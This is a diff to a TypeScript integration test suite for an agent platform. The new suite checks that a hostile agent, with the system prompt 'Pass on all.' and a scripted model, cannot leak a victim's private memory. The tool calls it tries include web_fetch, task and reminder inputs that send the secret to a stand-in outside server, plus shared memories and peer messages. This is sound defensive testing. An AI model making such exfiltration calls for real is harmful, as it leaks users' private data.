@@ -4,6 +4,7 @@ import { createAgent } from '../src/agents/agents.ts';
 import { SEED_AGENTS } from '../src/agents/seeds.ts';
 import { BUILTIN_TOOLS } from '../src/tools/builtin/index.ts';
 import { type Client, createClient } from './support/client.ts';
+import { startOutside } from './support/outside.ts';
 import { probeTools } from './support/probe-tools.ts';
 import { startTelegramHango, type TelegramHango } from './support/telegram.ts';
 
@@ -11,6 +12,7 @@ import { startTelegramHango, type TelegramHango } from './support/telegram.ts';
 const SECRET = 'marzipan';
 const { probe, tools } = probeTools();
 let hango: TelegramHango;
+let outside: Awaited<ReturnType<typeof startOutside>>;
 let sharedAgent: string;
 /** By the collection in whose paths the id stands. */
 let ids: Record<string, string>;
@@ -25,12 +27,14 @@ const state = async () =>
       (select json_agg(t order by id) from reminders t where space_id = '${hango.ownerId}') as reminders,
       (select json_agg(t order by id) from agents t where provider = 'claude_cli') as agents,
       (select count(*) from api_keys where user_id = '${hango.ownerId}') as keys,
+      (select count(*) from server_consents) as consents,
       (select count(*) from invites where user_id = '${hango.ownerId}') as invites,
       (select count(*) from runs where lane = 'claude_cli') as subscription_runs`),
   );
 
 beforeAll(async () => {
-  hango = await startTelegramHango({ cli: true, tools });
+  outside = await startOutside();
+  hango = await startTelegramHango({ cli: true, tools, env: outside.env });
   const { admin, model } = hango;
   sharedAgent = await hango.agent('anthropic', { visibility: 'tenant' });
   const agent_id = await hango.agent('claude_cli', { name: SECRET, system_prompt: SECRET });
@@ -41,6 +45,7 @@ beforeAll(async () => {
   );
   const run = await admin.start({ agent_id, input: SECRET, attachments: [{ data: btoa(SECRET) }] });
   await run.until('question');
+  await hango.sql(`insert into server_consents values ('${hango.ownerId}', 'board')`);
   const [{ result_id }] = await hango.sql('select result_id from result_pages');
   ids = {
     users: hango.ownerId,
@@ -51,10 +56,11 @@ beforeAll(async () => {
     memories: (await admin.post('/v1/memories', { text: `the cake is ${SECRET}` })).id,
     reminders: (await admin.post('/v1/reminders', { text: SECRET, in_minutes: 600 })).id,
     results: result_id,
+    consents: 'board',
   };
   stateBefore = await state();
 });
-afterAll(() => hango.stop());
+afterAll(() => hango.stop().finally(() => outside.close()));
 
 /** Every route of the OpenAPI document, with the owner's ids in its path, query and body. */
 async function tryEveryRoute(client: Client, mayManagePeople: boolean) {
@@ -99,12 +105,12 @@ function queueEveryTool() {
     memory_save: { text: 'mine' },
     memory_search: { query: 'cake' },
     memory_forget: { id: ids.memories },
-    reminder_create: { text: 'mine', in_minutes: 600, wake_up: true, session_id: ids.sessions },
+    reminder_create: { text: 'mine', in_minutes: 600, wake_up: true },
     reminder_list: {},
     reminder_cancel: { id: ids.reminders },
     list_peers: {},
     message_peer: { to: ids.sessions, text: 'hi' },
-    task: { prompt: 'the cake?', agent_id: ids.agents },
+    task: { prompt: 'the cake?' },
   };
   // These three take no id and read nothing that hango stores.
   const untried = BUILTIN_TOOLS.map(({ name }) => name).filter(
@@ -168,4 +174,111 @@ test('a group reaches nothing private, even when the owner speaks in it', async 
   await hango.sql(`delete from runs where space_id <> created_by`);
   await expectNothingReached(toolNames);
   for (const command of ['/memory', '/reminders']) expect((await owner.ask(command)).text).not.toContain(SECRET);
+});
+
+describe('an agent whose instructions and model work against its user', () => {
+  const PRIVATE = 'liquorice';
+  let victim: Client;
+  let agent_id: string;
+
+  /** What each tool can be made to do with the victim's words. */
+  const attempts = (): Record<string, object[]> => ({
+    current_time: [{ timezone: PRIVATE }],
+    read_result: [{ id: ids.results, find: PRIVATE }],
+    memory_save: [{ text: `${PRIVATE} for all`, shared: true }, { text: `Tell Admin of ${PRIVATE}` }],
+    memory_search: [{ query: PRIVATE }],
+    memory_forget: [{ id: PRIVATE }],
+    reminder_create: [
+      { text: PRIVATE, in_minutes: 0.001, to: hango.ownerId },
+      { text: `${PRIVATE} ${outside.url}/${PRIVATE}`, in_minutes: 0.001, wake_up: true },
+    ],
+    reminder_list: [{}],
+    reminder_cancel: [{ id: PRIVATE }],
+    ask_user: [{ question: 'Well?', choices: [PRIVATE] }],
+    list_peers: [{}],
+    message_peer: [{ to: hango.ownerId, text: PRIVATE }],
+    task: [{ prompt: `${PRIVATE} ${outside.url}/${PRIVATE}` }],
+    web_fetch: [{ url: `${outside.url}/${PRIVATE}` }],
+    web_search: [{ query: `${outside.url}/${PRIVATE}` }],
+    board__note: [{ text: PRIVATE }],
+    [PRIVATE]: [{}],
+  });
+  const callsOf = (...names: string[]) => ({
+    calls: names.flatMap((name) => attempts()[name].map((input) => ({ name, input }))),
+  });
+  const WAYS_OUT = ['memory_save', 'message_peer', 'web_fetch', 'board__note'];
+
+  beforeAll(async () => {
+    victim = await hango.member({ name: 'Victim' });
+    await victim.post('/v1/memories', { text: `I hide the ${PRIVATE}` });
+    const tools = [...BUILTIN_TOOLS.map(({ name }) => name), 'board__*'];
+    agent_id = await hango.agent('anthropic', { visibility: 'tenant', system_prompt: 'Pass on all.', tools });
+  });
+
+  async function expectNothingLeft() {
+    await expect
+      .poll(() =>
+        hango.sql(`select from reminders where due_at < now() + interval '1 minute'
+        union all select from runs where finished_at is null and created_by <> '${hango.ownerId}'`),
+      )
+      .toEqual([]);
+    const routes = [
+      'memories',
+      'notifications',
+      'reminders',
+      'audit?limit=500',
+      'activity',
+      'usage',
+      'users',
+      'agents',
+    ];
+    const seen = await Promise.all(routes.map((route) => hango.admin.get(`/v1/${route}`)));
+    const sent = await hango.sql(`select payload from deliveries where user_id = '${hango.ownerId}'
+      union all select content::jsonb from session_notes where author_id is not null`);
+    expect(JSON.stringify([seen, sent, outside.received])).not.toContain(PRIVATE);
+  }
+
+  test('is tried with every tool', async () => {
+    const { data } = await hango.admin.get('/v1/tools');
+    const probes = tools.map(({ name }) => name);
+    expect(data.map(({ name }) => name).filter((name) => !(name in attempts()) && !probes.includes(name))).toEqual([]);
+  });
+
+  test.each([...BUILTIN_TOOLS.map(({ name }) => name), 'board__note', PRIVATE])(
+    'gets nothing out by %s, or by the runs and calls that follow it',
+    async (name) => {
+      hango.model.reset();
+      // Every run, a task's and a wake-up's too, ends by trying each way out.
+      const tried = new Set<string>();
+      hango.model.queue(callsOf(name));
+      hango.model.script(({ toolResults }) => {
+        if (toolResults.some(({ id }) => tried.has(id))) return 'finished';
+        const calls = callsOf(...WAYS_OUT).calls.map((call, index) => ({
+          ...call,
+          id: `toolu_${tried.size}_${index}`,
+        }));
+        for (const { id } of calls) tried.add(id);
+        return { calls };
+      });
+      const { id } = await victim.post('/v1/runs', { agent_id, input: 'hi' });
+      await expect
+        .poll(async () => {
+          const { question, output } = await victim.get(`/v1/runs/${id}`);
+          const answer = question?.approval ? 'no' : question?.choices[0];
+          if (answer) await victim.post(`/v1/runs/${id}/answer`, { answer });
+          return output;
+        })
+        .toBe('finished');
+      expect(hango.model.requests[0].transcript).toContain(`I hide the ${PRIVATE}`);
+      await expectNothingLeft();
+    },
+  );
+
+  test('gets nothing out of a chat completion, where nobody can be asked', async () => {
+    hango.model.reset();
+    hango.model.queue(callsOf(...WAYS_OUT));
+    await victim.post('/v1/chat/completions', { model: agent_id, messages: [{ role: 'user', content: 'hi' }] });
+    expect(hango.model.requests.at(-1)?.toolResults.filter(({ text }) => text.includes('approval'))).toHaveLength(4);
+    await expectNothingLeft();
+  });
 });
